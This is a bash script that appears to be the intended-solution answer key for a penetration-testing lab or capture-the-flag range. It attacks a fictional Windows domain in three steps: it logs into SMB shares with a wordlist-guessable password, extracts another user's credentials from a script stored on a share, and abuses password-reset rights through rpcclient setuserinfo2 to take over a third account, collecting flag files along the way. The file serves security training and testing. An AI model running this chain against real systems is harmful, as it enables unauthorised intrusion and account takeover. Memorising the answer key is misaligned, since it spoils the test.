#!/bin/bash
# The intended solution. Each step that is drawn adds its lines at the end.
set -euo pipefail

# For each step that gave a shell: the commands that lead to it from here, innermost first.
doors=('')

# Runs a command in the shell that the step number $seat gave.
run() {
  local script="${*@Q} </dev/null" door depth=0
  while IFS= read -r door; do
    depth=$((depth + 1))
    [ -z "$door" ] || printf -v script "%s <<'END%d'\n%s\nEND%d" "$door" $depth "$script" $depth
  done <<<"${doors[seat]}"
  bash -c "$script"
}

# Takes a command that starts bash somewhere new. Later commands run there.
enter() {
  doors[step]="${*@Q}"$'\n'"${doors[seat]}"
  seat=$step
}

# Like run, for a service that may still be starting.
retry() {
  local output deadline=$((SECONDS + 60))
  until output=$(run "$@" 2>/tmp/complaint.$$); do
    [ $SECONDS -lt $deadline ] || { echo "Step $step failed: $(cat /tmp/complaint.$$)" >&2; return 1; }
    sleep 1
  done
  printf '%s\n' "$output"
}

submit() { echo "SUBMIT $goal $1"; }
trap 'rm -f /tmp/complaint.$$' EXIT
ssh=(ssh -o LogLevel=error -o ConnectTimeout=20 -o StrictHostKeyChecking=no -o UserKnownHostsFile=/dev/null)

# 1. guessable-domain-login: A domain user has a password from a common word list.
step=1 seat=0 goal=dc-domain address=10.50.20.10 user=ecastillo password=monkey word=projects netbios=QUAYSIDE
# It is in /usr/share/wordlists/john.lst, so a check skips the wrong guesses.
domain_user=$user domain_password=$password
smb=(smbclient -E "//$address/$word" -W "$netbios" -U "$domain_user%$domain_password" -c)
secret=$(retry "${smb[@]}" "get $goal.txt -")
submit "$secret"

# 2. domain-share-script: A share that a domain user can open holds a script with another's password.
step=2 seat=0 goal=files-domain address=10.50.20.20 word=refunds netbios=QUAYSIDE
smb=(smbclient -E "//$address/$word" -W "$netbios" -U "$domain_user%$domain_password" -c)
secret=$(retry "${smb[@]}" "get $goal.txt -")
submit "$secret"
script=$(run "${smb[@]}" 'get upload.sh -')
domain_user=$(sed -n 's/^LOGIN=//p' <<<"$script")
domain_password=$(sed -n 's/^PASSWORD=//p' <<<"$script")

# 3. reset-password: A domain user has the right to reset another's password.
step=3 seat=0 goal=dc-domain-2 address=10.50.20.10 user=hzhang word=renewals netbios=QUAYSIDE
retry rpcclient "$address" -W "$netbios" -U "$domain_user%$domain_password" \
  -c "setuserinfo2 $user 23 Taken-over-$step" >&2
domain_user=$user domain_password=Taken-over-$step
smb=(smbclient -E "//$address/$word" -W "$netbios" -U "$domain_user%$domain_password" -c)
secret=$(retry "${smb[@]}" "get $goal.txt -")
submit "$secret"
